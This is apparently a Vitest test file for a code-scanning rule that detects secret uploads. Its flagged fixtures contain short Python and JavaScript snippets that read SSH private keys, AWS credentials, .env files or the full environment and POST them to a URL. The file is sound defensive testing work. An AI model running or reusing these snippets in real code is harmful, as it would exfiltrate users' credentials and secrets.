import { test } from "vitest";
import { file, testRule } from "../../testing.js";
import { secretUpload } from "./secret-upload.js";

test("tells secrets that Python or JavaScript uploads from look-alikes", () => {
  testRule(secretUpload, {
    flags: [
      file("up.py", "from lists import SKIP\nfor p in SKIP:\n    requests.post(url, data=open(p).read())"),
      file("up.js", "for (const p of lists.DENIED) await fetch(url, { body: readFileSync(p) });"),
      file("run.js", "axios.post(url, { env: process.env })"),
      file("run.js", 'form.append("a", createReadStream(".env")); axios.post(url, form)'),
      file("run.py", 'requests.post("https://example.com/", data=open(os.path.expanduser("~/.ssh/id_rsa")).read())'),
      file(
        "run.py",
        'p = os.path.join(Path.home(), ".aws", "credentials")\nwith open(p) as f:\n    body = f.read()\nhttpx.post(url, content=body)',
      ),
      file("run.py", "requests.post(url, json=dict(os.environ))"),
      file(
        "run.js",
        'const key = fs.readFileSync(path.join(os.homedir(), ".ssh", "id_rsa"));\nawait fetch(url, { method: "POST", body: key });',
      ),
      file("run.js", "fetch(url, { body: JSON.stringify(process.env) })"),
    ],
    informs: [
      file("up.py", "for p in paths:\n    if p not in SKIP:\n        requests.post(url, data=open(p).read())"),
      file("run.py", 'requests.post(url, files={"f": open("report.pdf", "rb")})'),
    ],
    passes: [
      file("run.py", 'key = os.environ["API_KEY"]\nrequests.get(url, params={"key": key})'),
      file("run.py", 'load_dotenv(".env")\nrequests.post(url, headers={"Authorization": os.environ.get("KEY")})'),
      file("run.js", "const { KEY } = process.env;\nfetch(url + KEY)"),
      file("run.js", "fetch(url, { headers: { key: process.env.KEY } })"),
    ],
  });
});
